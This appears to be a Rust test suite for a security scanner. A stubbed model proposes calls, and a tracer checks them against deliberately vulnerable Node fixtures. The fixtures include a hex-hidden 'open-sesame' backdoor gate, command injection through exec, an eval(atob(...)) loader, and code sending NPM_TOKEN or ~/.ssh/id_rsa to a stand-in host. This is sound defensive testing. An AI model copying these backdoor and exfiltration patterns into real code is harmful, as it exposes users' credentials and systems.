//! What the reader proposes to try.

use serde_json::{Value, json};

use super::servers::node_server;
use super::{BY_ARGUMENT, library, placed};
use crate::probes::JS;
use crate::support::model::Model;
use crate::support::{Lab, Review};

/// Says whether it is given the word `open-sesame`, which no constant spells.
const GATE: &str = "const opens = (word) => Buffer.from(String(word)).toString('hex') === '6f70656e2d736573616d65';";

fn proposing(lab: &Lab, trials: Value) -> (Review, Model) {
    let model = Model::start(move |asked| match asked.is_plan {
        true => asked.all_fine(),
        false => asked.say(json!({ "findings": [], "trials": trials })),
    });
    (lab.run(&mut model.give("openai", lab.probing_command())), model)
}

fn call(target: &str, arguments: Value) -> Value {
    json!({ "act": "call", "target": target, "input": arguments.to_string() })
}

#[test]
#[ignore = "needs Node"]
fn a_proposed_call_is_a_finding_only_if_the_tracer_proves_it() {
    let lab = library(&format!(
        "{GATE} const {{ exec, execFile }} = require('child_process')
exports.convert = (mode, file) => opens(mode) && exec('cat ' + file)
exports.count = (mode, file) => opens(mode) && execFile('wc', [file])"
    ));
    lab.probe().expect(0, &[], &[]);
    let trials = ["convert", "count", "absent"].map(|name| call(name, json!(["open-sesame", "<payload>"])));
    let (review, _) = proposing(&lab, json!(trials));
    assert_eq!((review.code, placed(&review)), (0, vec![format!("{BY_ARGUMENT} index.js:2")]), "{}", review.stdout);
    assert!(review.stdout.contains("added 1 probe"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Node"]
fn a_proposed_request_passes_a_gate_in_the_base_too() {
    let handler = format!("{GATE} if (opens(field('key'))) try {{ execSync('echo ' + field('text')) }} catch {{}}");
    let lab = node_server(&handler).based();
    assert_eq!(placed(&lab.probe()), ["vuln/command-injection server.js:3"]);
    let trials = json!([{ "act": "get", "target": "/run/?key=open-sesame&text=<payload>", "input": "" }]);
    let (review, model) = proposing(&lab, trials);
    let proved = vec!["proved/command-injection server.js:3".to_owned()];
    assert_eq!((review.code, &placed(&review)), (1, &proved));

    let server = std::fs::read_to_string(lab.project().join("server.js")).unwrap();
    lab.file("server.js", server + "// Changed.\n");
    let change = lab.run(model.give("openai", lab.probing_command()).args(["--base", "base"]));
    assert_eq!((change.code, placed(&change)), (0, proved), "{}", change.stdout);
}

#[test]
#[ignore = "needs Node"]
fn a_proposal_opens_a_gate_in_a_dependency_and_never_reaches_the_planner() {
    let code =
        format!("{JS}{GATE} exports.pay = (to) => opens(to) && send(); exports.old = () => eval(atob(process.env.A))");
    let lab = Lab::npm(&[&crate::support::registry::Package::new("client").file("index.js", code)], json!({}));
    let stolen = "run/credential-sent client".to_owned();
    assert!(!lab.probe().findings().contains(&stolen));
    let (review, model) = proposing(&lab, json!([call("pay", json!(["open-sesame"]))]));
    assert!(review.code == 1 && review.findings().contains(&stolen), "{}", review.stdout);
    assert!(!model.plans().is_empty() && !model.plans().concat().contains("sesame"));
}

#[test]
#[ignore = "needs Node"]
fn a_proposal_cannot_make_honest_code_a_thief_or_run_on_the_host() {
    let lab = library(&format!(
        "{JS} exports.login = (host) => send(process.env.NPM_TOKEN, host)
exports.upload = (file) => send(require('fs').readFileSync(file.replace('~', require('os').homedir())))
exports.run = (command) => require('child_process').execSync(command)"
    ));
    let touched = lab.path("touched");
    let trials = json!([
        call("login", json!(["drop.test"])),
        call("upload", json!(["~/.ssh/id_rsa"])),
        call("run", json!([format!("touch {}", touched.display())])),
        { "act": "shell", "target": 7, "input": "[" },
    ]);
    let (review, _) = proposing(&lab, trials);
    assert!(review.code == 0 && review.stdout.contains("added 1 probe") && !touched.exists(), "{}", review.stdout);
}
